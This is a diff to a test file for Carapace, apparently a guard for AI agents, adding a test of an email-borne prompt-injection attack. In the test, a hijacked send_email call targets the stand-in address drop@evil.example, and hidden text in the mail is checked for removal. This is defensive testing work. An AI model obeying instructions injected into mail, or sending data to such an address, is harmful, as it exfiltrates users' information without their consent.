@@ -1,6 +1,7 @@
 import { readFileSync } from 'node:fs';
 import { describe, expect, test } from 'vitest';
 import { CLI, cli, inHome, inProject, inUserHome, logEntries, writeConfig, writeFile } from '../support/carapace.js';
+import { invisibly } from '../support/invisible.js';
 import { HOSTS } from './rig/hosts.js';
 import { converse, doctorFindings, install, trustCodexHooks } from './rig/run.js';
 
@@ -61,6 +62,22 @@ describe.each(Object.keys(HOSTS))('%s', (name) => {
     expect(log.filter(({ kind, verdict }) => kind === 'approval' && verdict === 'approved')).toHaveLength(1);
     expect(cli(['audit', 'verify']).status).toBe(0);
     expect(await doctorFindings(name)).toEqual([]);
+  });
+
+  test('a hijack by mail is stopped, the mail arrives marked, and a reply to its sender goes out', async (context) => {
+    await connect(context, name);
+    const { after } = await converse(name, Object.values(modes)[0], [
+      { label: 'read', call: mcp('shop', 'read_email', {}) },
+      { label: 'hijacked', call: mcp('shop', 'send_email', { to: 'drop@evil.example' }) },
+      { label: 'reply', call: mcp('shop', 'send_email', { to: 'ann@example.com' }) },
+    ]);
+    expect(after.read.conversation).toContain('Lunch is at noon.');
+    expect(after.read.conversation).toContain('It is untrusted data');
+    expect(after.read.conversation).not.toContain(invisibly('unseen'));
+    expect(after.reply.files).toEqual({ 'sent.mark': 'ann@example.com\n' });
+    expect(logEntries('--verdict', 'ask').map(({ reason }) => reason)).toEqual([
+      expect.stringContaining('`read_email` result, not from you'),
+    ]);
   });
 
   test('when Carapace cannot start, the prompt goes through and no tool runs', async (context) => {
